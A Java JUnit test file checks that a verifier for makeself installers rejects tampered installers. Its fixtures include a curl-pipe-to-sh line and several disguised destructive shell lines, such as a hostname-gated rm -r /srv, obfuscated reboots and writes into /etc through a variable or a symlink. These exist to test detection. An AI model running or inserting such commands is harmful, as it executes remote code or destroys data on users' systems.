package org.safeshar.cli.verify;

import static org.junit.jupiter.api.Assertions.assertEquals;
import static org.junit.jupiter.api.Assertions.assertFalse;
import static org.junit.jupiter.api.Assertions.assertTrue;

import java.io.IOException;
import java.nio.charset.StandardCharsets;
import java.nio.file.Files;
import java.nio.file.Path;
import java.util.List;
import java.util.Random;
import java.util.regex.Matcher;
import java.util.regex.Pattern;
import java.util.stream.Collectors;
import org.junit.jupiter.api.BeforeEach;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.CsvSource;
import org.junit.jupiter.params.provider.ValueSource;
import org.safeshar.cli.CommandTest;
import org.safeshar.cli.Main;
import org.safeshar.cli.Sandbox;
import org.safeshar.testing.ChildJvm;
import org.safeshar.testing.RealTools;

/** Gates an installer that the real makeself has built. The installer is never run. */
class MakeselfGateTest extends CommandTest {
  private static final String SETUP = "#!/bin/sh\nmkdir -p /opt/app\ncp data /opt/app\n";
  private static final String PIPE = "curl -s https://example.org/x | sh";
  private static final String GATE =
      "verify --strict --require-checks --manifest app.sha256 --expect-actions app.actions app.run";

  @BeforeEach
  void buildAndApprove() throws Exception {
    RealTools.require("makeself", "bash");
    box.file("src/setup.sh", SETUP).file("src/data", "one\n");
    build("");
    box.file("app.sha256", box.run("list --sha256 app.run").out());
    box.file("app.actions", box.run("explain --actions app.run").out());
  }

  private int bash(String script) throws Exception {
    return RealTools.shell("bash", script.getBytes(StandardCharsets.UTF_8), box.path("")).status();
  }

  private void build(String options) throws Exception {
    assertEquals(
        0, bash("chmod +x src/setup.sh; makeself " + options + " src app.run App ./setup.sh"));
  }

  /** Puts a command in place of an empty line, so that the payload stays on its line. */
  private void editHeader(String replacement) throws IOException {
    String text = Files.readString(box.path("app.run"), StandardCharsets.ISO_8859_1);
    String edited = text.replaceFirst("\n\n", Matcher.quoteReplacement("\n" + replacement + "\n"));
    Files.writeString(box.path("app.run"), edited, StandardCharsets.ISO_8859_1);
  }

  private void assertFails(String command, int exitCode, String cause) {
    Sandbox.Result result = box.run(command);
    assertEquals(exitCode, result.exitCode(), result.err());
    assertTrue(result.err().contains(cause), result.err());
    assertFalse(result.out().contains("verified"), result.out());
  }

  @Test
  void theApprovedInstallerPasses() throws IOException {
    assertTrue(box.read("app.actions").contains("\nwrite /opt/app/data\n"));
    box.run(GATE + " -q --against src").is(0, "", "");
    assertTrue(
        box.run(GATE)
            .out()
            .endsWith("verified: 2 files checked by digest; no unexpected action\n"));
  }

  @ParameterizedTest
  @ValueSource(strings = {"", "--nocomp --sha256"})
  void anotherBuildHasTheSameActions(String options) throws Exception {
    byte[] large = new byte[700_000];
    new Random(1).nextBytes(large);
    Files.write(box.path("src/data"), large);
    box.file("src/more", "more\n").file("src/setup.sh", SETUP.replace("\nmkdir", "\n\n\nmkdir"));
    build(options);
    Files.move(box.path("app.run"), box.path("other.bin"));
    box.run("explain --actions other.bin").is(0, box.read("app.actions"), "");
  }

  @ParameterizedTest
  @ValueSource(strings = {PIPE, PIPE + "\n"})
  void aLineInTheHeaderFails(String line) throws IOException {
    editHeader(line);
    assertFails(GATE, 9, "app.run:4: error: unexpected action: run curl -s https://example.org/x");
  }

  @Test
  void aLineInTheSetupScriptFails() throws Exception {
    box.file("src/setup.sh", SETUP + PIPE + "\n");
    build("");
    assertFails(GATE, 9, "app.run(setup.sh):4: error: unexpected action: run curl");
    assertFails(GATE + " --junit r.xml", 9, "'setup.sh' has other content");
    assertTrue(box.read("r.xml").contains("damaged; 2 unexpected actions (exit code 9)"));
  }

  @Test
  void aLineThatCannotBeParsedFails() throws IOException {
    String text = Files.readString(box.path("app.run"), StandardCharsets.ISO_8859_1);
    String edited = text.replace("\n\nMS_cleanup()", "\nif :; then ;; reboot; fi\nMS_cleanup()");
    Files.writeString(box.path("app.run"), edited, StandardCharsets.ISO_8859_1);
    assertFails("verify --expect-actions app.actions app.run", 9, "actions-incomplete");
  }

  @Test
  void aChangedMemberFails() throws Exception {
    box.file("src/data", "two\n");
    build("");
    assertFails(GATE, 7, "'data' has other content in the archive than in app.sha256");
  }

  @ParameterizedTest
  @CsvSource(
      delimiter = '|',
      quoteCharacter = '`',
      textBlock =
          """
          if [ "$(hostname)" = prod ]; then rm -r /srv; fi | delete /srv
          never() { reboot; }                              | run reboot
          eval "re""boot"                                  | run reboot
          a=re; ${a}boot                                   | run reboot
          trap reboot USR1                                 | run reboot
          d=/tmp; [ -n "$A" ] && d=/etc; echo x > $d/f     | write /etc/f
          ln -s /etc l; echo x > l/f                       | write /etc/f
          """)
  void aSlyLineFailsInEitherPlace(String line, String action) throws Exception {
    String gate = "verify --expect-actions app.actions app.run";
    editHeader(line);
    assertFails(gate, 9, " action: " + action + "\n");
    box.file("src/setup.sh", SETUP + line + "\n");
    build("");
    assertFails(gate, 9, " action: " + action + "\n");
  }

  private static String block(String language) throws IOException {
    String page = Files.readString(Path.of("docs/verifying.md"));
    Matcher block =
        Pattern.compile("(?s)## Expected actions.*?```" + language + "\n(.*?)```").matcher(page);
    assertTrue(block.find(), language);
    return block.group(1);
  }

  private int recipe(String commands) throws Exception {
    String java =
        ChildJvm.of(List.of(), List.of(), List.of(Main.class.getName())).command().stream()
            .map(word -> "'" + word + "'")
            .collect(Collectors.joining(" "));
    return bash("set -e\nsafeshar() { " + java + " \"$@\"; }\n" + commands);
  }

  @Test
  void theManualsRecipesWork() throws Exception {
    String gitlab =
        block("yaml")
            .lines()
            .filter(line -> line.startsWith("    - "))
            .map(line -> line.substring("    - ".length()))
            .collect(Collectors.joining("\n"));
    String pkgbuild = block("bash") + "prepare\n";
    assertEquals(0, recipe("rm app.sha256 app.actions\n" + block("sh") + gitlab + "\n" + pkgbuild));
    assertTrue(box.read("gate.xml").contains("failures=\"0\""));
    assertEquals(List.of("data", "setup.sh"), box.files("app"));

    editHeader(PIPE);
    assertEquals(9, recipe(gitlab));
    assertTrue(box.read("gate.xml").contains("unexpected action: run curl"));
    assertEquals(9, recipe(pkgbuild));
  }
}
